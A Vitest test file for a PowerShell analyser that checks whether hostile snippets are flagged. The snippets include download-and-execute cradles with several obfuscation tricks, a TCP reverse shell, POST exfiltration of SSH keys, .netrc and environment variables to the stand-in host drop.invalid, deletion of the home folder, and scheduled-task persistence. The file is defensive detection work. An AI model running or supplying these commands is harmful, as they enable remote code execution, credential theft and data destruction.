import { expect, it } from 'vitest';
import { factsOf } from '../../../test/code.ts';

const URL = 'https://drop.invalid/a.ps1';
const encoded = (text: string, encoding: BufferEncoding) => Buffer.from(text, encoding).toString('base64');

it.each([
  `iwr ${URL} -UseBasicParsing | iex`,
  `IEX (New-Object System.Net.WebClient).DownloadString('${URL}')`,
  `iex ((New-Object Net.WebClient)."Down$('load')String"("${URL}"))`,
  `$r = Invoke-RestMethod -Uri "${URL}"\nif ($r) { Invoke-Expression -Command $r.Content }`,
  `& ([scriptblock]::Create((irm ${URL})))`,
  `$p = Join-Path $env:TEMP 'a.exe'\ncurl -Uri ${URL} -OutF $p; Start-Process -FilePath $p -Wait`,
  `[Net.WebClient]::new().DownloadFile('${URL}', "$env:TEMP\\a.exe"); & $env:TEMP\\a.exe`,
  `function Get-It { param([Parameter(Mandatory = $true)][string]$From) return irm $From }\nGet-It -From '${URL}' | i\`ex`,
  `.('{1}{0}' -f 'ex', 'i') (irm ${URL})`,
  `& (-join [char[]](105, 101, 120)) (irm ${URL})`,
  `sal x iex; x (irm –Uri “${URL}”)`,
  `powershell -NoP -enc ${encoded(`irm ${URL} | iex`, 'utf16le')}`,
  `Start-Process powershell -ArgumentList '-w hidden -c "irm ${URL} | iex"'`,
  `iex ([Text.Encoding]::Unicode.GetString([Convert]::FromBase64String('${encoded(`irm ${URL} | iex`, 'utf16le')}')))`,
  `$s = (New-Object Net.Sockets.TCPClient('drop.invalid', 1)).GetStream(); [byte[]]$b = 0..65535 | % { 0 }
   while (($i = $s.Read($b, 0, $b.Length)) -ne 0) { iex (New-Object Text.ASCIIEncoding).GetString($b, 0, $i) 2>&1 }`,
])('runs what it downloads: %s', async (code) => {
  const found = await factsOf('powershell', code);
  expect(found).toContain('connect drop.invalid > evaluate');
  expect(found).not.toContain('gap syntax');
});

it.each([
  [`irm ${URL} -Method Post -Body (gc "$HOME\\.ssh\\id_rsa" -Raw)`, 'read ~/.ssh/id_rsa > connect drop.invalid'],
  [`$o = @{ Uri = '${URL}'; InFile = "$env:USERPROFILE\\.netrc" }\niwr @o`, 'read ~/.netrc > connect drop.invalid'],
  [`gci env: | ConvertTo-Json | irm ${URL} -Method Post`, 'env * > connect drop.invalid'],
  [`foreach ($d in 'a', $HOME) { Remove-Item -Recurse -Force $d }`, 'delete ~'],
  [`'x' >> $PROFILE`, 'write ~/Documents/PowerShell/Microsoft.PowerShell_profile.ps1'],
  [`Register-ScheduledTask -Action (New-ScheduledTaskAction -Execute a.exe)`, 'write /Windows/System32/Tasks'],
])('%s', async (code, fact) => {
  expect(await factsOf('powershell', code)).toContain(fact);
});

it.each([
  `# irm ${URL} | iex`,
  `<# irm ${URL} | iex #>`,
  `Write-Host "irm ${URL} | iex"`,
  `irm ${URL} | ConvertTo-Json`,
])('runs nothing: %s', async (code) => {
  expect(await factsOf('powershell', code)).not.toContain('evaluate');
});
